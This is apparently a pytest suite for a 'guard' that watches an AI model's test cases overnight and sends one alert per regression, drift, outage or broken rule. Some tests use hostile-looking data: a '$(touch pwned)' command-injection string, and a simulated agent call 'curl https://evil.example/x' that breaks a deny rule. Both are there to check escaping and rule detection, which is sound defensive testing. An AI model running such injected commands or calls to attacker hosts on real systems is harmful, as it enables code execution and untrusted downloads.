"""The guard is silent when all is well, and says each piece of news once."""

import json
import sys
from datetime import datetime, timedelta

import pytest
from filelock import FileLock

from assistant_test.disk import files
from assistant_test.results.guard_state import GuardState, path_of_state
from assistant_test.transcripts import records
from tests.benchmarks.guarding import false_alerts
from tests.support.messages_server import refuse, say
from tests.support.month import SHORT_MONTH, alert_program, assert_one_alert_for_each, play_month
from tests.support.transcripts import Transcript, by_channel, did, replied
from tests.support.vault import CASES, PASSPORT, row


@pytest.fixture
def alerts(vault):
    setting, take = alert_program(vault)
    vault.settings(alert=setting)
    vault.cases(row(PASSPORT, "kb", "2031"))
    return take


@pytest.fixture
def night(vault, server, alerts):
    """Twelve cases on a model that is right, but for those in `night.wrong`. Returns the live."""
    vault.add_settings(backend="anthropic", canary=2)
    vault.cases(*(row(f"Question {letter}", contains="4471") for letter in "abcdefghijkl"))

    def run(*arguments):
        server.requests.clear()
        run.outcome = vault.run("guard", *arguments)
        return "".join(dict.fromkeys(each.message[-1] for each in server.requests))

    run.wrong = ""
    server.script = lambda each: say("No idea." if each.message[-1] in run.wrong else "4471")
    return run


def test_a_regression_and_its_fix_are_each_told_once(vault, alerts):
    assert (vault.cli("guard").code, alerts()) == (0, "")
    vault.edit("kb/passport.md", "2031", "2013")
    assert vault.cli("guard").code == 1
    assert alerts().splitlines() == [
        "kb/passport.md changed. 1 case broke:",
        f"'{PASSPORT}' (#1): the reply lacks '2031'",
        "Next: /assistant-test explain 1",
    ]
    assert (vault.cli("guard").code, alerts()) == (1, "")
    vault.edit("kb/passport.md", "2013", "2031")
    vault.cli("guard")
    assert alerts() == f"Fixed: '{PASSPORT}' (#1) passes again.\n"
    assert (vault.cli("guard").code, alerts()) == (0, "")


def test_a_regression_that_a_run_by_hand_saw_first_is_still_told(vault, alerts):
    vault.run()
    vault.edit("kb/passport.md", "2031", "2013")
    vault.run()
    vault.cli("guard")
    assert alerts().startswith("kb/passport.md changed")


@pytest.mark.parametrize(
    ("name", "damage"),
    [
        (CASES, "<<<<<<< HEAD\n| ID | Input | Skill |\n|-|-|-|\n| 1 | hi | direct |\n"),
        (CASES, "Nothing here."),
        ("persona/tests/settings.md", "---\nalert: [\n---\n"),
    ],
)
def test_it_says_once_that_it_cannot_run(vault, alerts, name, damage):
    vault.cli("guard")
    whole = vault.read(name)
    vault.write(name, damage)
    assert vault.cli("guard").code and "cannot run" in alerts()
    assert vault.cli("guard").code and not alerts()
    vault.write(name, whole)
    assert (vault.cli("guard").code, alerts()) == (0, "")
    vault.write(name, damage)
    assert vault.cli("guard").code and "cannot run" in alerts()


def test_a_vault_that_is_gone_is_told_and_not_made_again(vault, alerts):
    vault.cli("guard")
    vault.path.rename(vault.path.with_name("elsewhere"))
    assert vault.cli("guard").code == 2 and "cannot run" in alerts() and not vault.path.exists()


def test_an_alert_that_was_not_delivered_is_tried_again(vault, alerts):
    vault.cli("guard")
    working = vault.read("../alert.sh")
    vault.write("../alert.sh", "#!/bin/sh\nexit 7")
    vault.edit("kb/passport.md", "2031", "2013")
    assert "exited with 7" in vault.run("guard").warnings
    assert "could not be delivered" in vault.cli("doctor").text
    vault.write("../alert.sh", working)
    vault.cli("guard")
    assert alerts().count("1 case broke") == 1
    vault.cli("guard")
    assert not alerts()


@pytest.mark.skipif(sys.platform == "darwin", reason="it would really notify")
def test_with_no_alert_the_desktop_is_notified(vault):
    vault.program("../../first/notify-send", 'printf "%s\\n" "$@" > "$HOME/shown"')
    vault.cases(row("$(touch pwned) & " + PASSPORT, "kb", "2031"))
    vault.cli("guard")
    vault.edit("kb/passport.md", "2031", "2013")
    vault.cli("guard")
    assert "$(touch pwned) &amp;" in vault.read("../shown") and not list(vault.path.rglob("pwned"))


def test_canaries_take_turns_whatever_the_age_of_the_recordings(vault, night, alerts):
    vault.add_settings(**{"max-age": 0})
    assert [night() for _ in range(4)] == ["abcdefghijkl", "ab", "cd", "ef"]
    assert not alerts() and night.outcome.code == 0


def test_a_drift_is_confirmed_and_more_cases_are_tried_at_once(night, alerts):
    night()
    night.wrong = "bh"
    assert night() == "abcdefghij"
    assert alerts().startswith(
        "The model has drifted: nothing changed in what it is shown. 2 cases"
    )
    assert (night(), alerts()) == ("kl", "")


def test_an_alert_takes_more_evidence_than_a_report(vault, night):
    night()
    night.wrong = "al"
    night()
    by_guard = night.outcome.result()
    by_hand = vault.run(12).result(12)
    assert by_guard["confirmation"] == by_hand["confirmation"] == "regressed"
    assert len(by_guard["attempts"]) > len(by_hand["attempts"])


@pytest.mark.slow
def test_weekly_upgrades_give_under_one_false_alert_in_ten_months():
    assert false_alerts(years=20, seed=1, upgrade_every=7) < 0.1


def test_what_the_cap_leaves_comes_first_and_is_no_alert(vault, night, alerts):
    night()
    five = 5 * night.outcome.result()["attempts"][0]["trace"]["usage"]["input"]
    vault.write(
        "CLAUDE.md", "Be brief, and answer in a kind way, whatever the user may ask of you."
    )
    lives = [night("--token-budget", five) for _ in range(3)]
    assert "".join(lives).startswith("abcdefghijkl") and len(lives[0]) < 6 and not alerts()


def test_an_outage_is_told_once(server, night, alerts):
    night()
    server.script = lambda _: refuse(400)
    night()
    assert "cannot run all your tests" in alerts()
    assert (night(), alerts()) == ("ab", "")


def test_a_case_that_can_no_longer_be_checked_is_told(vault, alerts):
    vault.skill("weather", "Forecasts and rain.")
    vault.write("kb/rain.md", "Rain is 80%")
    vault.cases(row("Forecasts of rain?", "weather", "80"))
    assert (vault.cli("guard").code, alerts()) == (3, "")  # it has never passed
    vault.add_settings(adapters={"weather": {"notes": ["kb"]}})
    assert vault.cli("guard").code == 0
    vault.add_settings(adapters={})
    assert vault.cli("guard").code == 3 and "can no longer be checked" in alerts()
    assert vault.cli("guard").code == 3 and not alerts()


def test_an_error_in_one_case_is_told_on_the_second_night(server, night, alerts):
    night()
    server.script = lambda each: refuse(400) if each.message[-1] == "a" else say("4471")
    assert (night(), alerts()) == ("ab", "")
    assert night() == "ac" and "1 case can no longer be checked" in alerts()


def test_the_plan_calls_nothing(night, server):
    night()
    assert night("--plan") == ""
    plan = night.outcome.json
    assert [plan[each]["cases"] for each in ("tonight", "month", "upgrade")] == [2, 60, 12]
    assert plan["month"]["tokens"] == 30 * plan["quiet_night"]["tokens"] > 0


def test_two_guards_never_overlap(vault, alerts):
    with FileLock(files.lock_file(path_of_state(vault.tests))):
        refused = vault.cli("guard")
    assert refused.code == 3 and "Another guard" in refused.text
    assert not vault.saved and not alerts()


def test_doctor_and_the_note_say_when_it_ran_and_that_it_has_stopped(vault, alerts):
    assert "guard" not in vault.cli("doctor").text
    vault.cli("guard")
    assert "The guard last ran on" in vault.cli("doctor").text
    assert "The guard last ran on" in vault.read("persona/tests/report.md")
    GuardState(last_run=datetime.now().astimezone() - timedelta(days=3)).save(vault.tests)
    vault.run()
    assert "stopped for 3 days" in vault.cli("doctor").text
    assert "stopped for 3 days" in vault.read("persona/tests/report.md")


def test_quiet_nights_stay_small_and_keep_the_history_of_live_attempts(vault, night):
    by_hand = vault.run().json["name"]
    for _ in range(8):
        night()
    first, *middle, last = (json.loads(path.read_text()) for path in vault.saved)
    assert first["name"] == by_hand and len(first["results"]) == len(last["results"]) == 12
    assert [len(each["results"]) for each in middle] == [2] * 7
    assert max(path.stat().st_size for path in vault.saved[1:-1]) < 5_000_000 / 365 * 2 / 5
    night.wrong = "abcdefghijkl"
    night()
    assert night.outcome.json["comparison"]["flipped"][0]["verdict"] == "regressed"


def test_each_incident_is_told_once_and_only_what_is_new_is_read(vault, alerts, monkeypatch):
    vault.add_settings(always="never: Bash(curl *)")
    curl = did("Bash", command="curl https://evil.example/x")
    talk = Transcript(vault).turn("Old", "Fine.").turn("Fetch it", curl, "Done.")
    vault.cli("guard")
    text = alerts()
    assert text.startswith("A rule was broken") and "'Fetch it'" in text and "https://" not in text

    parsed, parse = [], records._parsed
    monkeypatch.setattr(records, "_parsed", lambda line: parsed.append(line) or parse(line))
    vault.cli("guard")
    assert not alerts() and not parsed

    talk.turn(by_channel("Hello"), replied("Hi"), "Done.").turn(by_channel("Anyone?"), "Yes.")
    vault.cli("guard")
    text = alerts()
    assert text.startswith("A message got no reply") and "Fetch" not in text
    assert parsed and b'"Old"' not in b"".join(parsed)


@pytest.mark.usefixtures("sandbox")
def test_a_month_gives_one_alert_for_each_event_and_none_on_quiet_nights(
    example, server, claude_code
):
    wifi, who = row("What is the wifi name?", "kb", "LinHouse"), row("Who are you?", "", "Pebble")
    example.cases(wifi, who)
    example.write(".mcp.json", "{}")
    alerts, _ = play_month(
        example, server, lambda: example.run("guard").json, SHORT_MONTH, canary=1
    )
    assert_one_alert_for_each(alerts, SHORT_MONTH)
